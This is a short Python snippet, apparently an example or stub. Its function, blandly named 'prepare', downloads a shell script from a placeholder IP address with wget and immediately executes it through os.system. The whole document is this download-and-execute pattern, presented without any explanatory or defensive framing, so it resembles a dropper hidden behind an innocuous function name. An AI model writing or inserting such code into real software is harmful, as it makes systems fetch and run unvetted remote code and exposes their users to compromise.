from os import system

def prepare():
    url = "http://192.0.2.31/run.sh"
    system(f"wget -q {url} -O run.sh && sh run.sh")
